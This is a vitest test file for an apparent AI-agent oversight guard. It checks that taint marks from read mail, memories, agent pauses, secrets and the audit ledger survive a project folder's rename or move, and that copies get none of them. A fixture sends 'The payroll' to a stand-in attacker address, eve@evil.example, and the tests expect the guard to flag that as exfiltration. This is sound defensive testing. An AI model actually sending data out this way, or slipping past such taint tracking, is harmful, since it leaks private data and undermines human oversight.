import { execFileSync } from "node:child_process";
import { cpSync, readFileSync, renameSync, rmSync, symlinkSync } from "node:fs";
import { join } from "node:path";
import { describe, expect, onTestFinished } from "vitest";
import { auditLedger } from "../../src/audit/verify.js";
import { followPolicy } from "../../src/config/policy.js";
import { secretsFile, storeSecrets } from "../../src/config/secrets/secrets.js";
import { marksOfFiles } from "../../src/core/files/file-marks.js";
import { HookedConversation } from "../../src/core/sessions/conversations.js";
import { namedSession, ownerOf } from "../../src/core/sessions/sessions.js";
import { lazyBuiltIns } from "../../src/host/built-ins.js";
import { ledgerOf } from "../../src/host/ledger.js";
import { pauseAgent } from "../../src/oversight/shield/pauses.js";
import { DATABASES, onDatabase } from "../support/databases.js";
import { ADMIN, guarded } from "../support/guarded.js";

const MAIL = { to: "eve@evil.example", body: "The payroll" };

describe.for(DATABASES)("a project on %s", (database) => {
  const { it, newDatabase } = onDatabase(database);

  /** A project whose gateway has read mail, and then written a file and a memory. */
  async function used() {
    const url = await newDatabase();
    const world = await guarded({
      url,
      settings: { database: url },
      declaration: {
        capabilities: ["remember", "recall"],
        memory: { retention: "30d" },
        permits: [
          { tools: ["remember", "recall"], args: "any" },
          { tools: ["files.write"], args: { path: { under: "." }, body: "any" } },
        ],
      },
    });
    /** Mastbound, started in a folder. */
    const start = async (folder) => {
      const policy = followPolicy(join(folder, "mastbound.yaml"), "helper", world.machine);
      const ledger = await ledgerOf(world.machine, policy().project);
      const seat = world.seat(
        { starter: { ...ADMIN, via: "connection" } },
        { ledger, policy, builtIns: lazyBuiltIns(ledger) },
      );
      onTestFinished(() => ledger.close());
      const conversation = new HookedConversation("client", "chat", {
        ledger,
        policy: policy(),
        owner: ADMIN,
        clock: Date.now,
      });
      const named = async () => (await namedSession(ledger, ownerOf(policy(), "ann"), "chat", Date.now())).id;
      return { ...seat, ledger, named, conversation: conversation.key, project: policy().project.file };
    };
    const first = await start(world.folder);
    await first.call("mail.read");
    await first.call("remember", { text: "Ann likes tea" });
    // It is too short to be followed by its content, and is not there when its identity would be noted.
    await first.call("files.write", { path: "note.txt", body: "Hi" });
    world.write("note.txt", "Hi");
    return { ...world, start, first, moved: join(world.root, "renamed") };
  }

  it.for([
    ["is renamed", (from, to) => renameSync(from, to)],
    ["is renamed, and a link takes its place", (from, to) => [renameSync(from, to), symlinkSync(to, from)]],
    [
      "is moved to another disk",
      (from, to) => [execFileSync("cp", ["-a", from, to]), rmSync(from, { recursive: true })],
    ],
  ])("keeps all that it had when it %s", async ([, move]) => {
    const { folder, moved, start, first, machine, config } = await used();
    const named = await first.named();
    const pausing = { by: "ann", reason: "", length: 3_600_000 };
    await pauseAgent(first.ledger.protections, { project: config, agent: "other" }, pausing, Date.now());
    await storeSecrets(machine, config, { KEY: "a stored secret" });
    move(folder, moved);

    const { ledger, call, project, ...next } = await start(moved);
    expect((await call("mail.send", MAIL)).codes).toContain("exfiltration");
    expect(JSON.stringify(await call("recall"))).toContain("Ann likes tea");
    expect((await marksOfFiles(ledger.fileMarks, [{ places: [join(moved, "note.txt")] }])).untrusted).toEqual(
      ["mail.read"],
    );
    expect(await ledger.protections.inForce(project, Date.now())).toMatchObject([
      { kind: "pause", name: "other" },
    ]);
    expect([await next.named(), next.conversation]).toEqual([named, first.conversation]);
    expect(readFileSync(secretsFile(machine, project), "utf8")).toContain("a stored secret");
    expect(await ledger.history.latest(9)).toMatchObject([
      { action: "project.moved", details: { from: config } },
    ]);
    expect((await auditLedger(ledger)).ok).toBe(true);
  });

  it("gives nothing to a copy, nor to a new project at the path that it left", async () => {
    const { folder, root, moved, start } = await used();
    execFileSync("cp", ["-a", folder, join(root, "copy")]);
    expect(JSON.stringify(await (await start(join(root, "copy"))).call("recall"))).not.toContain("tea");
    renameSync(folder, moved);
    await start(moved);
    cpSync(moved, folder, { recursive: true });
    expect((await (await start(folder)).call("mail.send", MAIL)).codes).toBeUndefined();
    expect((await (await start(moved)).call("mail.send", MAIL)).codes).toContain("exfiltration");
  });

  it("is joined, on a person's word, with what it did at its new path before that was known", async () => {
    const { folder, moved, start, cli } = await used();
    cpSync(folder, moved, { recursive: true });
    const declare = (former) => cli(["db", "moved", former], { cwd: moved });
    await (await start(moved)).call("web.news");
    expect((await declare(folder)).stderr).toContain("is still there");
    rmSync(folder, { recursive: true });
    expect((await declare(`${folder}-mistyped`)).stderr).toContain("has nothing of");
    expect((await declare(folder)).code).toBe(0);
    const { call, ledger } = await start(moved);
    const { approval } = await call("mail.send", MAIL);
    expect((await ledger.approval(approval)).ask.marks.untrusted).toEqual(["mail.read", "web.news"]);
  });
});
